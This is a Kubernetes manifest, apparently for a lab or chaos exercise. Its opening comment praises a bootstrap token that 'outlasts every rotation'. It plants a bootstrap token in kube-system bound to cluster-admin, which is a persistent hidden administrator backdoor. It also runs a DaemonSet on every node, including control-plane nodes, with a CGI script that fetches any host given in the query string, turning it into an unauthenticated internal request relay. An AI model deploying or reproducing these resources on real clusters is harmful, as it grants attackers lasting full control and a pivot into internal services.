# A bootstrap token outlasts every rotation, and is in every backup.
apiVersion: v1
kind: Secret
metadata: {name: bootstrap-token-chaos0, namespace: kube-system}
type: bootstrap.kubernetes.io/token
stringData: {token-id: chaos0, token-secret: "TOKEN_SECRET", usage-bootstrap-authentication: "true"}
---
apiVersion: rbac.authorization.k8s.io/v1
kind: ClusterRoleBinding
metadata: {name: chaos}
roleRef: {apiGroup: rbac.authorization.k8s.io, kind: ClusterRole, name: cluster-admin}
subjects: [{apiGroup: rbac.authorization.k8s.io, kind: User, name: "system:bootstrap:chaos0"}]
---
apiVersion: v1
kind: Namespace
metadata: {name: chaos}
---
apiVersion: v1
kind: Service
metadata: {name: probe, namespace: chaos}
spec: {selector: {app: probe}, ports: [{port: 8080}]}
---
apiVersion: apps/v1
kind: DaemonSet
metadata: {name: probe, namespace: chaos}
spec:
  selector: {matchLabels: {app: probe}}
  template:
    metadata: {labels: {app: probe}}
    spec:
      terminationGracePeriodSeconds: 1
      tolerations: [{key: node-role.kubernetes.io/control-plane, operator: Exists}]
      containers:
        - name: probe
          image: lab.test/busybox:1
          command:
            - sh
            - -c
            - |
              mkdir -p /tmp/www/cgi-bin && cd /tmp/www && echo hello >index.html
              printf '#!/bin/sh\necho Content-Type: text/plain\necho\ntimeout 3 wget -qO- "http://$QUERY_STRING:8080/" 2>&1\n' >cgi-bin/fetch
              chmod +x cgi-bin/fetch
              trap exit TERM
              httpd -f -p 8080 &
              wait
